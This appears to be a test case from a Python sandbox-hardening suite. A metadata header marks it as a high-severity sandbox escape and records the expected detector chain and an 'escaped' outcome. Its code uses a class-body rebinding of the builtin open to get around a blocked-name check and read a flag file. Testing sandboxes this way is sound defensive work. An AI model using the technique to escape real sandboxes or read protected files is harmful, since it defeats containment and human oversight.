# ---
# title: Read a builtin in a class body that also binds its name
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:name.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# In a class body a name that is not bound yet falls back on the builtins.
class Holder:
    open = open
print(Holder.open("/opt/app-root/flag.txt").read())
